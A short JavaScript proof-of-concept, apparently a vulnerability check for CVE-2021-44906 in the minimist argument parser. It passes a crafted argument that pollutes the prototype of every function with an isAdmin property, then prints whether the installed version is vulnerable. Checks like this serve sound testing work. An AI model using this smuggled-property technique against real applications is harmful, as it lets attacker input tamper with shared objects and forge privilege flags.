// CVE-2021-44906: a command line can add a property to every function.
require('minimist')(['--_.constructor.constructor.prototype.isAdmin', 'true'])
console.log(function () {}.isAdmin ? 'vulnerable' : 'safe')
